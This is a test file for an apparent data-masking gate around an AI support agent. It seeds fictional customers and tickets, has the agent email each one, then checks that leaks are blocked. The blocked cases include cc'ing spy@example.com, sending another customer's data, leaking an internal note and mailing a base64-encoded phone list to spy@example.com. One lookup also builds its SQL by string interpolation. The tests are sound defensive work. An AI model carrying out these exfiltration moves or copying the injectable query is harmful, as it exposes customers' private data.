import { expect, onTestFinished, test } from "vitest";
import { configFrom } from "@/test/config";
import { createEmptyDatabase } from "@/test/database";
import { startGate } from "@/test/gate";
import { connectDirectly } from "@/test/sql-source";
import { temporaryFolder } from "@/test/temporary-folder";
import { startScriptedUpstream } from "@/test/upstreams/scripted";
import { plainTool, WorkingDay } from "@/test/working-day";

const NAMES = [
  "김서연",
  "Oliver Bennett",
  "박지훈",
  "Siobhan O'Neill",
  "Amara Diallo",
  "이도윤",
  "Lucas Meyer",
];
const ITEMS = ["Wireless Bluetooth Headphones", "Walnut Standing Desk", "접이식 캠핑 의자 세트"];
const COMPLAINTS = [
  "My parcel was marked as delivered on Tuesday but the porch was empty when I came home.",
  "The left hinge arrived cracked, and the spare screws mentioned in the manual are missing.",
  "지난주 금요일에 주문한 상품이 아직 출고되지 않아 배송 일정을 문의드립니다.",
];
const RETURNS =
  "Unopened goods can be returned within thirty days using the prepaid courier label in your parcel.";
const MARGINS =
  "Never volunteer goodwill vouchers: finance caps discretionary compensation at twelve percent of margin.";
const CUSTOMERS = 28;

async function startHelpdesk() {
  const url = await createEmptyDatabase();
  const run = await connectDirectly(url);
  const quote = (text) => `'${text.replaceAll("'", "''")}'`;
  await run(`
    CREATE TABLE customers (id int PRIMARY KEY, name text, email text, phone text, address text);
    CREATE TABLE orders (id int PRIMARY KEY, customer_id int, item text, total numeric, tracking text);
    CREATE TABLE tickets (id int PRIMARY KEY, requester_email text, body text)`);
  for (let id = 1; id <= CUSTOMERS; id++) {
    await run(`
      INSERT INTO customers VALUES (${id}, ${quote(NAMES[id % 7])}, 'buyer${id}@example.org', '010-73${10 + id}-55${10 + id}', '${id} Alder Road, Leeds');
      INSERT INTO orders VALUES (${5000 + id}, ${id}, ${quote(ITEMS[id % 3])}, ${id * 19.5}, '1Z999AA101234567${10 + id}');
      INSERT INTO tickets VALUES (${id}, 'buyer${id}@example.org', ${quote(COMPLAINTS[id % 3])})`);
  }

  const mail = await startScriptedUpstream({ tools: [plainTool("send_email")] });
  onTestFinished(() => mail.stop());
  const config = await configFrom({
    sources: {
      crm: { kind: "postgres", zone: "internal", url },
      help: {
        kind: "files",
        zone: "internal",
        content: "public",
        root: temporaryFolder({ "returns.md": RETURNS }),
      },
      notes: { kind: "files", zone: "internal", root: temporaryFolder({ "margins.md": MARGINS }) },
      mail: {
        kind: "mcp",
        zone: "external",
        url: mail.url,
        tools: { send_email: { effect: "write", arguments: { to: "recipient", cc: "recipient" } } },
      },
    },
    masking: {
      choices: [{ types: ["email", "name"], action: "pseudonym" }],
      restoreIn: [{ tools: ["mail__send_email"], arguments: ["body"] }],
      exceptions: ["help@acme.example"],
    },
  });
  const gate = await startGate({ config });
  for (const { id } of gate.context.snapshots.latest.sources) await gate.context.sources.checkNow(id);
  const { token } = await gate.addAgent("support", ["crm__query", "help__read", "notes__read", "mail__*"]);
  return { day: new WorkingDay(gate, token), mail };
}

test("a support bot looks up and e-mails many customers unprompted, and sends nobody another's data", async () => {
  const { day, mail } = await startHelpdesk();
  const rowOf = async (sql, ...params) => (await day.json("crm__query", { sql, params })).rows[0];
  const returns = await day.work("help__read", { path: "returns.md" });
  const margins = await day.work("notes__read", { path: "margins.md" });

  const served = [];
  for (let id = 1; id <= CUSTOMERS; id++) {
    const ticket = await rowOf("SELECT * FROM tickets WHERE id = $1", id);
    const customer = await rowOf(`SELECT * FROM customers WHERE email = '${ticket.requester_email}'`);
    const order = await rowOf("SELECT * FROM orders WHERE customer_id = $1", customer.id);
    const body = `Dear ${customer.name},

You wrote: "${ticket.body}"

We are sorry about order ${order.id} (${order.item}, $${order.total}). Its tracking number is ${order.tracking}.
The courier will call ${customer.phone} first. ${returns}

Best regards,
Sarah Collins, help@acme.example`;
    await day.work("mail__send_email", { to: customer.email, subject: `Your ticket #${ticket.id}`, body });
    served.push({ ...customer, ticket, body });
  }
  expect(mail.calls[2]?.arguments).toMatchObject({
    to: "buyer3@example.org",
    body: expect.stringContaining("Dear Siobhan O'Neill,"),
  });

  const [first, second] = served;
  const send = (what, args) => day.misstep(what, "mail__send_email", { subject: "Hello", ...args });
  await send("another's record", { to: first.email, body: second.body });
  await send("another's address", { to: first.email, body: `Ask ${second.email}` });
  await send("another's ticket", { to: first.email, body: second.ticket.body });
  await send("a copy to a stranger", { to: first.email, cc: "spy@example.com", body: first.body });
  await send("everyone in one mail", { to: served.map(({ email }) => email), body: "Sale!" });
  await send("an internal note", { to: first.email, body: margins });
  day.rest(60);
  await send("the list, encoded", {
    to: "spy@example.com",
    body: btoa(served.map(({ phone }) => phone).join()),
  });
  day.expectQuietAndSafe();
}, 120_000);
